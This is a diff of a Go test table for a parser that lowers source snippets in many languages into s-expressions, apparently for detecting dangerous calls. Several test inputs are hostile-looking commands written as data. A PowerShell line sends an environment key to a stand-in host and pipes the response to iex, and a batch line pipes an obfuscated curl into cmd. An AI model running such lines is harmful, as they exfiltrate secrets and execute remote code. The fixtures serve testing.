@@ -33,14 +33,14 @@ var lowerings = []struct{ name, src, want string }{
 	{"a.rs", `Info { name: "a".into(), ..base() }; json!({"k": v})`, `(object Info (keyword name (call (member into "a"))) (call base)) (call json (object (keyword k v)))`},
 	{"a.rs", `#[tool(description = "Adds.")] pub async fn add(&self) {}`, `(call (call tool (keyword description "Adds.")) (func add (group)))`},
 	{"a.rs", "/// Adds.\n#[tool]\n#[inline] fn add() {}", `(call tool (func add (group) "Adds."))`},
-	{"a.rs", `#[cfg(test)] mod tests { fn t() { a(); } } #[cfg(not(test))] fn f() {} #[cfg(test)] use x::y; b();`, `(call b)`},
+	{"a.rs", `#[cfg(test)] mod tests { fn t() { a(); } } #[cfg(not(test))] fn f() {} #[cfg(test)] use x::y; b();`, `(declare f (func f (group))) (call b)`},
 	{"a.rs", `impl A for B { const N: &str = "n"; }`, `(scope (declare N "n"))`},
 	{"a.rb", "# a()\n=begin\nb()\n=end\nx = `ls #{dir}`\nsystem \"a\", y if z =~ /'/", `(declare x (call system (concat "ls " dir))) (call system "a" y) (if (group z "'"))`},
 	{"a.rb", "s = <<~END\n  it's\nEND\nif ENV['CI']\n  eval s\nend\nf %w(a (b))", `(declare s "  it's\n") (if (index ENV "CI") (call eval s)) (call f "a (b)")`},
 	{"A.java", `class A { void exec(String c) throws E { String k = System.getenv("K"); Runtime.getRuntime().exec(c + k); } }`, `(scope (declare exec (func exec (group (declare c)) (declare k (call (member getenv System) "K")) (call (member exec (call (member getRuntime Runtime))) (concat c k)))))`},
 	{"a.kt", "val k: String = \"a$b${c.d()}\"\nfun f(x: Int) { g(x) }", `(declare k (concat "a" b (call (member d c)))) (declare f (func f (group (declare x)) (call g x)))`},
 	{"a.cs", `var s = $"a{b:n'}{{"; if (x) Process.Start(@"c:\""d", arguments: s); else g();`, `(declare s (concat "a" b "{")) (if x (call (member Start Process) "c:\\\"d" (keyword arguments s)) (call g))`},
-	{"a.c", `int system(const char *c); int main(void) { char *k = getenv("A" "B"); p->f(k, '"'); }`, `(declare system (func system (group (declare c)))) (declare main (func main (group) (declare k (call getenv "AB")) (call (member f p) k "\"")))`},
+	{"a.c", `int system(const char *c); int main(void) { char *k = getenv("A" "B"); p->f(k, '"'); }`, `(declare main (func main (group) (declare k (call getenv "AB")) (call (member f p) k "\"")))`},
 	{"a.cpp", `auto s = R"x(a")x"; std::system(s);`, `(declare s "a\"") (call (member system std) s)`},
 	{"a.php", "it's <?php $a = $_GET['c'] . \"x$b{$c->d}\"; # e()\n eval($a); // ?> don't <?php f();", `(declare a (concat (index _GET "c") (concat "x" b (member d c)))) (call eval a) (call f)`},
 	{"a.pl", "my $k = $ENV{KEY}; $k =~ s/'/\"/g; system \"a $k\";\n=pod\nit's\n=cut\nf(qw(a b));", `(declare k (index ENV "KEY")) (group k "'") "\"" (call system (concat "a " k)) (call f "a b")`},
@@ -48,7 +48,7 @@ var lowerings = []struct{ name, src, want string }{
 	{"a.lua", "--[[ a() ]] local m = require \"m\" -- b()\nos.execute([[x]] .. m:f())", `(declare m (call require "m")) (call (member execute os) (concat "x" (call (member f m))))`},
 	{"a.ps1", "<# a #>$K = $env:KEY\niwr https://a.test/x -Body \"k=$k\" | iex", `(declare k (member KEY env)) (command "iex" (keyword | (command "iwr" "https://a.test/x" "-Body" (concat "k=" k))))`},
 	{"a.ps1", `iex (New-Object Net.WebClient).DownloadString('u'); [Convert]::FromBase64String($s)`, `(command "iex" (call (member DownloadString (command "New-Object" "Net.WebClient")) "u")) (call (member FromBase64String Convert) s)`},
-	{"a.bat", "@echo off\r\nrem a & b\r\nset \"k=%Key%\"\r\nif exist x c^url \"u %k%\" | cmd > out", `(command "echo" "off") (declare K (concat KEY)) (command "cmd" (keyword > "out") (keyword | (if "x" (command "curl" (concat "u " K)))))`},
+	{"a.bat", "@echo off\r\nrem a & b\r\nset \"k=%Key%\"\r\nif exist x c^url \"u %k%\" | cmd > out", `(command "echo" "off") (declare K (concat KEY)) (if "x" (command "cmd" (keyword > "out") (keyword | (command "curl" (concat "u " K)))))`},
 }
 
 func TestParse(t *testing.T) {
